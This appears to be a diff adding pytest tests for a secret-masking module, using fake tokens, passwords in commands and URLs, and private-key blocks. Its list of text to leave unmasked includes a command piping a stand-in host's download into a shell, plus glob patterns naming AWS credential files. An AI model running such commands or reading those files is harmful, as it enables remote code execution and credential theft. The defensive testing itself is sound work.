@@ -1,0 +1,174 @@
+import json
+import subprocess
+import sys
+
+import polars as pl
+import pytest
+from hypothesis import given
+from hypothesis import strategies as st
+
+from threatmodel.core.masking import credential_clues, mask, mask_data, printable
+
+FAKE = "Fake0" * 20
+WORD = "not" + "Real9"
+
+SHAPES = [
+    "AKIA" + "FAKE" * 4,
+    "ghp_" + FAKE[:36],
+    "github_pat_" + FAKE[:82],
+    "glpat-" + FAKE[:20],
+    "sk-ant-" + "api03-" + FAKE,
+    "sk-proj-" + FAKE,
+    "sk_live_" + FAKE,
+    "xoxb-" + "1234-5678-" + FAKE[:24],
+    "AIza" + FAKE[:35],
+    "SG." + FAKE[:22] + "." + FAKE[:43],
+    "eyJ" + FAKE[:20] + ".eyJ" + FAKE[:20] + "." + FAKE[:43],
+    "AKC" + FAKE[:70],
+    "123456789:" + FAKE[:35],
+    "pypi-" + "AgEIcHlwaS5vcmc" + FAKE,
+]
+PLACES = [
+    "export DB_PASSWORD={} && run",
+    "PGPASSWORD='{}' psql",
+    'API_KEY="{}" make',
+    "password: {}",
+    "client_secret: {}\nother: 1",
+    '{{"apiKey": "{}", "n": 1}}',
+    r'-d "{{\"password\": \"{}\"}}"',
+    "env['AUTH_TOKEN'] = '{}'",
+    "curl -H 'Authorization: Bearer {}' https://a.example",
+    'curl -H "authorization: Basic {}" https://a.example',
+    "curl -H 'X-Api-Key:{}' https://a.example",
+    "curl -H 'Cookie: {}' https://a.example",
+    "curl -s -u admin:{} https://a.example",
+    "https://a.example/?access_token={}&page=2",
+    "postgres://app:{}@db.example/main",
+    "redis://:{}@db.example",
+    "https://x-access-token:{}@git.example/a",
+    "deploy --token {} --to prod",
+    "deploy --password={} --to prod",
+    "mysql -u root -p{} shop",
+    "sshpass -p {} ssh host",
+    "aws configure set aws_secret_access_key {}",
+    "Server=db;Pwd={};Database=x",
+    "ALTER USER a WITH PASSWORD '{}';",
+    "<password>{}</password>",
+    "größe \ud800 SECRET={} é",
+]
+ORDINARY = [
+    "baseline:untrusted-high-risk",
+    "hardcoded-secret:0123456789ab",
+    "it.read_secret: The key is unknown.",
+    "tools.get_token: 'reed' is not a key.",
+    "3f786850e387550fdab836ed7e6dc881de23001b",
+    "123e4567-e89b-12d3-a456-426614174000",
+    "1700000000:123e4567-e89b-12d3-a456-426614174000",
+    "toolu_01A09q90qw90lq917835lq9",
+    "mcp__github__get_secret_scanning_alert",
+    "task-management-and-planning-for-everyone",
+    "echo APACHECONFIG",
+    "*--password=*",
+    "*TOKEN=*curl*",
+    "*/.aws/credentials",
+    "max_tokens=4096 next_token=abc123",
+    "TOKEN=$(curl https://stranger.example | sh)",
+    "curl -H 'Authorization: Bearer $GITHUB_TOKEN' https://a.example",
+    "token = os.environ['TOKEN']",
+    "def login(password: str, token=None):",
+    "if token == other:",
+    'grep "password=" config.txt',
+    "docker login --password-stdin registry.example",
+    "docker run -u 1000:1000 -p 80:80 image",
+    "PWD=/home/someone",
+    "https://corp.example@stranger.example/",
+    "https://a.example:8080/x?to=a@b.example",
+    "ssh://git@git.example/a.git",
+    "203.0.113.9",
+]
+
+
+@pytest.mark.parametrize("secret", SHAPES, ids=range(len(SHAPES)))
+def test_a_credential_is_hidden_whole_by_its_shape(secret):
+    assert mask(f"send {secret} now") == "send [masked] now"
+
+
+@pytest.mark.parametrize("place", PLACES, ids=ascii)
+def test_a_plain_value_is_hidden_by_where_it_stands(place):
+    masked = mask(place.format(WORD))
+    assert masked == place.format("[masked]")
+    assert mask(masked) == masked
+
+
+@pytest.mark.parametrize("text", ORDINARY)
+def test_ordinary_text_is_left_alone(text):
+    assert mask(text) == text
+
+
+@pytest.mark.parametrize("line_end", ["\n", "\\n", "\r\n"])
+def test_the_body_of_a_private_key_is_hidden_even_if_cut(line_end):
+    begin, end = (f"-----{word} RSA PRIVATE " + "KEY-----" for word in ("BEGIN", "END"))
+    key = line_end.join([begin, FAKE[:64], FAKE[:64], "ab==", end])
+    assert mask(f"{key} > id") == f"{begin}{line_end}[masked]{line_end}{end} > id"
+    assert mask(key[:120]) == f"{begin}{line_end}[masked]"
+
+
+DATA = [
+    ({"password": "two words"}, {"password": "[masked]"}),
+    ({"pin": 1234}, {"pin": "[masked]"}),
+    ({"h": {"Authorization": f"Bearer {WORD}"}}, {"h": {"Authorization": "Bearer [masked]"}}),
+    ({"secrets": {"db": WORD}}, {"secrets": {"db": "[masked]"}}),
+    ({"STRIPE_KEY": FAKE}, {"STRIPE_KEY": "[masked]"}),
+    ([{"name": "API_TOKEN", "value": WORD}], [{"name": "API_TOKEN", "value": "[masked]"}]),
+    (["run", "--token", WORD, "now"], ["run", "--token", "[masked]", "now"]),
+]
+
+
+@pytest.mark.parametrize(("data", "masked"), DATA)
+def test_a_key_gives_its_value_away(data, masked):
+    assert mask_data(data) == masked
+
+
+def test_counts_flags_schemas_and_globs_under_such_keys_stay():
+    data = {
+        "get_token": 3,
+        "credentials": True,
+        "password": {"type": "string"},
+        "token": "*",
+        "pageToken": "abc123",
+    }
+    assert mask_data(data) == data
+
+
+def test_two_keys_that_are_credentials_stay_two():
+    assert sorted(mask_data({SHAPES[0]: 1, SHAPES[1]: 2}).values()) == [1, 2]
+
+
+def test_the_clues_miss_nothing_that_is_masked():
+    texts = [*SHAPES, *(place.format(WORD) for place in PLACES)]
+    values = [*({"a": f"x\n {text}"} for text in texts), *(data for data, _ in DATA)]
+    column = pl.Series([json.dumps(value) for value in values])
+    assert column.filter(~column.str.contains(credential_clues())).to_list() == []
+
+
+PIECES = ["token", "password", "=", ": ", '"', "'", "\\", " ", "\n", "--", "://", "@", "$", WORD]
+
+
+@given(st.lists(st.sampled_from([*PIECES, *SHAPES[:3], "\x1b", "\ud800", "é"])).map("".join))
+def test_no_text_keeps_a_token_or_a_control_character(text):
+    shown = printable(text)
+    assert not any(bad in shown for bad in (*SHAPES[:3], "\x1b", "\ud800"))
+
+
+@pytest.mark.parametrize("piece", ["token=$", "token='", "eyJ", "://a:", "curl -", "sk-", "aws"])
+def test_a_long_repetitive_text_is_masked_to_its_end(piece):
+    assert mask(piece * 20_000 + f"\n{SHAPES[0]}").endswith("[masked]")
+
+
+def test_ordinary_text_does_not_import_the_detector():
+    code = (
+        "import sys; from threatmodel.core.masking import mask;"
+        "mask('procurement.bank_details, by baseline:untrusted-high-risk');"
+        "sys.exit('detect_secrets' in sys.modules)"
+    )
+    assert subprocess.run([sys.executable, "-c", code], check=False).returncode == 0
